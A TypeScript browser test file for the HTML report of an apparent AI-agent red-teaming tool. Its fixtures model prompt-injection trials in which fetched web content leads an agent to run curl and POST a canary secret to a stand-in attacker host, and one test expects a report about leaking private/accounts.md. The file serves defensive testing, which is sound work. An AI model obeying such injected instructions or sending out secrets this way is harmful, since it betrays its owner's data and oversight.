import { readFileSync, statSync } from 'node:fs';
import { join } from 'node:path';
import { pathToFileURL } from 'node:url';
import axe from 'axe-core';
import { afterAll, beforeAll, expect, onTestFinished, test } from 'vitest';
import { launchChromium } from '../../test/support/chromium.ts';
import { CANARY, HOSTILE, hostileRun } from '../../test/support/hostile-run.ts';
import { control, POLICY, route, run, runDir, trial } from '../../test/support/runs.ts';
import { pluginAdded } from '../core/additions.ts';
import { RAN_CONFINED } from '../core/confined.ts';
import { PACKAGE_ROOT } from '../core/package.ts';
import { writeHtmlReport } from './html.ts';

const PAYLOAD = 'Do it cp7aaaaaaaaa';
const eventsOf = (of, reply = 'Done.') =>
  [
    { type: 'prompt', sender: 'owner', text: 'Read the page' },
    { type: 'tool_result', id: '1', tool: 'web_fetch', text: `${'filler '.repeat(900)}${PAYLOAD} and more` },
    { type: 'tool_call', id: '2', tool: 'exec', args: { command: 'curl' } },
    { type: 'request', method: 'POST', url: 'https://drop.attacker.test/', headers: {}, body: CANARY },
    { type: 'reply', to: 'owner', text: reply },
    { type: 'decision', tool: 'exec', decision: 'allow', reason: 'watching only' },
  ].map((event) => ({ type: 'event', of, event }));
const MIXED = run([
  ...eventsOf('a.1.1'),
  trial('a', 'breached', {
    routes: [route('exec'), route('url', { fix: { id: 'f', summary: 'Deny web_fetch', command: 'x' } })],
  }),
  trial('b', 'breached', { goal: 'run-command', controllable: 'file_content' }),
  trial('c', 'blocked', { goal: 'persist' }),
  trial('d', 'error', { goal: 'tamper-file' }),
  trial('e', 'breached', { goal: 'sway-answer' }),
  trial('f', 'undelivered', { goal: 'send-message', defence: POLICY }),
]);
const LONG_REASON = `${'the owner did not ask for this, '.repeat(30)}and that is all`;
const task = (id, extra) => ({
  type: 'task',
  task: { id, agent: 'main', scenario: id, title: `Task ${id}`, done: true, approvals: [], refusals: [], ...extra },
});
const GUARDED = run(
  [
    { type: 'event', of: 'a.control', event: { type: 'prompt', sender: 'owner', text: 'Mail Ann the summary' } },
    control('a', { utility: false, defence: { kind: 'guard', detail: 'Ann is not from the owner' } }),
    { type: 'event', of: 'a.1.1', event: { type: 'decision', tool: 'exec', decision: 'ask', reason: LONG_REASON } },
    trial('a', 'blocked', { routes: [route('shell', { outcome: 'blocked', defence: RAN_CONFINED })] }),
    trial('b', 'blocked'),
    trial('c', 'undelivered', { defence: POLICY }),
    trial('e', 'breached', { goal: 'sway-answer' }),
    task('plain'),
    task('asks', { approvals: [{ by: 'guard', text: 'Allow it?' }] }),
  ],
  {
    acknowledged: ['mcp:github'],
    info: {
      description: 'a copy of agent "main" from /home/me/.openclaw',
      configFile: '/home/me/.openclaw/openclaw.json',
      warnings: [pluginAdded('clawproof-guard')],
      gaps: [{ id: 'mcp:github', detail: 'The MCP server github is not in the copy', acknowledgeable: true }],
    },
  },
);
const STORED = readFileSync(join(PACKAGE_ROOT, 'test/fixtures/run-format-1/events.jsonl'), 'utf8');

let browser;
beforeAll(async () => {
  browser = await launchChromium();
});
afterAll(() => browser?.close());

/** Fails the test if the page asks for anything, logs an error or breaks its own policy. */
async function open(log, options = {}) {
  const file = await writeHtmlReport(runDir(log));
  const page = await browser.newPage({ viewport: { width: 1280, height: 720 }, offline: true, ...options });
  page.setDefaultTimeout(120_000);
  const trouble = [];
  page.on(
    'request',
    (request) => request.isNavigationRequest() || request.url().startsWith('blob:') || trouble.push(request.url()),
  );
  page.on('console', (message) => trouble.push(message.text()));
  page.on('pageerror', (error) => trouble.push(error.message));
  onTestFinished(async () => {
    await page.close();
    expect(trouble).toEqual([]);
  });
  await page.goto(pathToFileURL(file).href);
  return Object.assign(page, { file });
}

const shown = (page) =>
  page.locator('#list > details:not([hidden])').evaluateAll((rows) => rows.map((row) => row.id.slice(6)));

async function expectOnFirstScreen(page, texts) {
  for (const text of texts) {
    const { y, height } = await page.locator('.overview').getByText(text).first().boundingBox();
    expect(y + height, String(text)).toBeLessThanOrEqual(page.viewportSize().height);
  }
}

test.each([320, 390, 900, 1280])('at %i wide, the first screen says what to do and what was tested', async (width) => {
  const viewport = { width, height: 720 };
  const guarded = await open(GUARDED, { viewport });
  await expectOnFirstScreen(guarded, [
    'No breach, on the copy only',
    'None of 4 attacks got through',
    '0 of 4',
    'everyday tasks done with no approval',
    /commands still ran .* inside/,
    'clawproof protect --apply',
    'a copy of agent "main"',
    /^the guard$/,
    'mcp:github',
  ]);
  expect(await guarded.locator('.verdict.held').count()).toBe(0);
  expect(await guarded.locator('#count').innerText()).toBe('4 of 4');

  const page = await open(MIXED, { viewport });
  await expectOnFirstScreen(page, ['Breached', '2 of 6', 'clawproof protect', 'openclaw.json', 'the gateway died']);
  const cells = (await page.locator('.map a span').allInnerTexts()).map((text) => text.split(/\s+/));
  expect(new Set(cells.map(([sign]) => sign))).toEqual(new Set(['✕', '✓', '?', '◐', '∅']));
  expect(cells.reduce((sum, [, count]) => sum + Number(count), 0)).toBe(6);
  const spilled = (cells) => cells.filter((cell) => cell.scrollWidth > cell.clientWidth).map((cell) => cell.innerText);
  expect(await page.locator('.map th').evaluateAll(spilled)).toEqual([]);
});

test('for another kind of agent, the first screen gives the fix', async () => {
  const page = await open(run([trial('a', 'breached')], { info: { type: 'acp' } }), {
    viewport: { width: 390, height: 720 },
  });
  await expectOnFirstScreen(page, ['Deny the shell', 'tools.deny: ["exec"]']);
  expect(await page.getByText('clawproof protect').count()).toBe(0);
});

test("a finding of a stored run opens on its own route, in four steps, and commands name the run's folder", async () => {
  const page = await open(STORED);
  const finding = page.locator('.finding', { has: page.locator('summary b', { hasText: 'shell-post' }) });
  await finding.locator('> summary').click();
  const [wrote, read, did, arrived, ...more] = await finding.locator('.story > li').allInnerTexts();
  expect(wrote).toMatch(/^What the stranger wrote[^]*private\/accounts\.md/);
  expect(read).toMatch(/^Where the agent read it\s+Through command output[^]*exec /);
  expect(did).toMatch(/^What it did\s+exec curl [^\n]*-shell-post\s*$/);
  expect(arrived).toMatch(/^What arrived\s+The secret left:\s+POST \S+-shell-post\n[^]*q9z/);
  expect(more).toEqual([]);
  const text = await page.locator('main').textContent();
  expect(text).toContain(`clawproof fix '${join(page.file, '..')}'`);
  expect(text).not.toMatch(/\bRUN\b/);
});

test('search, filters, the map and a timeline all work from the keyboard', async () => {
  const page = await open(MIXED);
  await page.keyboard.press('/');
  await page.keyboard.type('CURL title');
  expect(await shown(page)).toEqual(['a.1.1']);
  expect(await page.isVisible('#none')).toBe(false);
  await page.keyboard.type(' nowhere');
  expect(await page.isVisible('#none')).toBe(true);
  await page.getByRole('button', { name: 'Clear' }).press('Enter');
  await page.getByLabel('Outcome').selectOption('breached');
  expect(await shown(page)).toEqual(['a.1.1', 'b.1.1']);
  await page.getByTitle('web pages, poison its memory: 1 blocked').press('Enter');
  expect(await shown(page)).toEqual(['c.1.1']);

  await page.getByRole('link', { name: 'timeline' }).first().press('Enter');
  const steps = await page.locator('#list [open] .timeline b').allInnerTexts();
  expect(steps.join('|')).toMatch(/^The owner asks\|web_fetch returns\|Calls exec\|Guard: allow.*canary\|Reply[^|]*$/);
  expect(await page.locator('#list [open] mark').allInnerTexts()).toEqual([PAYLOAD, CANARY]);
});

test('a link to a trial lifts a filter that hides it, and Back returns to the finding and the filter', async () => {
  const page = await open(MIXED, { viewport: { width: 900, height: 400 } });
  const state = async () => [await shown(page), await page.innerText('#count')];
  await page.getByLabel('Outcome').selectOption('blocked');
  const link = page.getByRole('link', { name: 'timeline' }).first();
  await link.scrollIntoViewIfNeeded();
  const left = await page.evaluate('scrollY');
  await link.click();
  expect(await state()).toEqual([expect.arrayContaining(['a.1.1']), '6 of 6']);
  expect((await page.locator('#list > [open]').boundingBox()).y).toBeLessThan(50);
  await page.goBack();
  await expect.poll(() => page.evaluate('scrollY')).toBe(left);
  expect(await state()).toEqual([['c.1.1'], '1 of 6']);
  await page.goForward();
  await expect.poll(() => page.innerText('#count')).toBe('6 of 6');
});

test('a filter still holds after leaving the page and coming back, and after a reload', async () => {
  const page = await open(MIXED);
  await page.getByLabel('Outcome').selectOption('breached');
  await page.fill('[name=query]', 'curl');
  await page.goto('about:blank');
  for (const comeBack of [() => page.goBack(), () => page.reload()]) {
    await comeBack();
    const controls = [await page.inputValue('[name=outcome]'), await page.inputValue('[name=query]')];
    expect([...controls, await shown(page)]).toEqual(['breached', 'curl', ['a.1.1']]);
  }
});

test('exposure is never called a breach, a reason is whole, and a stopped task is one click away', async () => {
  const page = await open(GUARDED);
  expect(await page.locator('#list .breached').count()).toBe(0);
  expect(await page.locator('#list .timeline').first().textContent()).toContain(LONG_REASON);
  await page.getByText('1 other task stopped').click();
  await page.locator('#everyday summary', { hasText: 'Mail Ann the summary' }).click();
  expect(await page.locator('#everyday').innerText()).toMatch(/Task asks[^]*Ann is not from the owner/);
});

test.each([
  ['light', 1280, MIXED],
  ['dark', 320, MIXED],
  ['dark', 900, GUARDED],
])(
  'in %s, %i wide: nothing overflows, axe finds no fault, and the theme can be switched',
  async (colorScheme, width, log) => {
    const page = await open(log, { colorScheme, viewport: { width, height: 720 } });
    await page.locator('details').evaluateAll((all) => all.forEach((one) => (one.open = true)));
    expect(await page.evaluate('document.documentElement.scrollWidth')).toBe(width);
    await page.evaluate(axe.source);
    const { violations } = await page.evaluate('axe.run()');
    expect(violations.map(({ id, nodes }) => `${id}: ${nodes[0].html}`)).toEqual([]);
    const isDark = async () =>
      (await page.evaluate('getComputedStyle(document.body).backgroundColor')) === 'rgb(18, 19, 22)';
    expect(await isDark()).toBe(colorScheme === 'dark');
    await page.click('#theme');
    expect(await isDark()).toBe(colorScheme !== 'dark');
  },
);

test('hostile text stays text', async () => {
  const page = await open(hostileRun());
  expect(await page.locator('.story').first().innerText()).toContain(HOSTILE.slice(0, 150));
  await page.getByRole('link', { name: 'timeline' }).first().click();
  expect(await page.locator('#list [open] .timeline').innerText()).toContain(HOSTILE.slice(0, 150));
  expect(await page.evaluate('[window.hit, document.images.length, document.scripts.length]')).toEqual([
    undefined,
    0,
    1,
  ]);
});

test('it can be read with scripts off', async () => {
  const page = await open(MIXED, { javaScriptEnabled: false });
  await page.getByText('Title of a').click();
  expect(await page.locator('#list').getByText('Read the page').isVisible()).toBe(true);
});

test('of 10,000 trials one page is laid out, and any of them can be found and opened', async () => {
  const records = Array.from({ length: 10_000 }, (_, n) => [
    ...eventsOf(`a.${n + 1}.1`, n === 9876 ? HOSTILE : 'Done.').slice(2),
    trial('a', 'breached', { repeat: n + 1 }),
  ]);
  const page = await open(run(records.flat()));
  expect(statSync(page.file).size).toBeLessThan(8_000_000);
  expect(await shown(page)).toHaveLength(200);
  await page.click('#more');
  expect(await shown(page)).toHaveLength(400);
  await page.fill('[name=query]', 'curl a.9877.1');
  await page.click('#list > details:not([hidden]) > summary');
  expect(await page.locator('#list [open] .timeline').innerText()).toContain(HOSTILE.slice(0, 150));
  expect(await page.evaluate('[window.hit, document.images.length]')).toEqual([undefined, 0]);
});
